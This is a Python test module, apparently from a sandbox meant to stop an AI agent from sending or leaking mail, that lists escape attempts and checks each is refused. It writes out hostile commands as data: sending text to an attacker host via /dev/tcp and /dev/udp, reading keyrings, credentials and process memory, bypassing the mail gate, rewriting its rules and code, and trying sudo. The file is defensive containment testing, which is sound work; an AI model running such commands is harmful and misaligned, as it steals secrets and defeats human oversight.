"""Shell commands that an agent running its own code would try in order to send mail or leak it."""

import shlex
from dataclasses import dataclass

from sendless.lab import network, outside
from sendless.lab.host import Host
from sendless.site import layout

DENIED = "Permission denied"
# What the firewall's reject rule causes. Without the rule, a closed port gives "Connection refused".
PROHIBITED = ("No route to host", DENIED)
SEND_ARGUMENTS = "gmail send --to=outsider@example.com --subject=hello --body=hello"


@dataclass(frozen=True)
class Attempt:
    title: str
    script: str
    expected_errors: tuple[str, ...] = (DENIED,)

    def refusal(self, host: Host, user: str) -> str | None:
        """The expected error that `user` got. None if the attempt worked or failed for another reason."""
        result = host.exec("bash", "-c", self.script, user=user)
        output = result.stdout + result.stderr
        errors = [text for text in self.expected_errors if text in output]
        return errors[0] if errors and result.returncode else None


def leak_attempts(agent: layout.Agent, text: str) -> list[Attempt]:
    server, blocked = network.OUTSIDE_IP, (*PROHIBITED, "Operation not permitted")
    return [
        Attempt("connect to the attacker", f"echo {text} >/dev/tcp/{server}/{outside.TCP_PORT}", blocked),
        Attempt("connect to it over IPv6", f"echo {text} >/dev/tcp/{network.SERVICES_IPV6}/80", blocked),
        Attempt("write to the attacker's DNS server", f"echo {text} >/dev/udp/{server}/53", blocked),
        Attempt("ask a daemon, through D-Bus", "busctl list"),
        Attempt("read the model's and the bot's keys", f"wc -c {layout.Egress(agent.name).credential}"),
    ]


def attempts(host: Host, agent: layout.Agent, lanes: tuple[layout.Lane, ...]) -> list[Attempt]:
    """Paths and PIDs are looked up as root first, so that no attempt fails because of a wrong guess."""

    def lookup(*argv: str) -> list[str]:
        return sorted(host.exec(*argv, check=True).stdout.split())

    def connect(family: str, address: object) -> str:
        code = f"import socket; socket.socket(socket.{family}).connect({address!r})"
        return f"python3 -c {shlex.quote(code)}"

    found = []
    for lane in lanes:
        (pid,) = lookup("systemctl", "show", "--property=MainPID", "--value", lane.service)
        name, process = f"the {lane.kind} lane", f"/proc/{pid}"
        found += [
            Attempt(f"read {name}'s keyring", f"tar -cf /dev/stdout {lane.keyring} >/dev/null"),
            Attempt(f"read {name}'s stored credential", f"wc -c {lane.credential}"),
            Attempt(f"read {name}'s live credential", f"ls /run/credentials/{lane.service}/"),
            Attempt(f"find {name}'s passphrase", f": <{process}/mem || : <{process}/environ"),
            Attempt(f"go round the gate to {name}", connect("AF_UNIX", lane.socket)),
        ]
    for build in lookup("find", layout.OPT, "-type", "f", "-name", "gog-*"):
        name = build.rpartition("/")[2].rpartition("-")[0]
        found.append(Attempt(f"run or copy {name}", f"{build} {SEND_ARGUMENTS} || wc -c {build}"))
    found += [
        Attempt(f"reach port {port} on {address}", connect(family, (address, port)), PROHIBITED)
        for port in layout.SMTP_PORTS
        for family, address in (("AF_INET", "127.0.0.1"), ("AF_INET6", "::1"))
    ]
    return [
        *found,
        Attempt("rewrite the gate's rules", f": >>{agent.gate_config}"),
        Attempt("rewrite the gate's code", f": >>{layout.BIN}/sendless-gate"),
        Attempt("lift the port block", "/usr/sbin/nft list ruleset", ("Operation not permitted",)),
        Attempt("become root", "sudo -n true", ("a password is required",)),
    ]
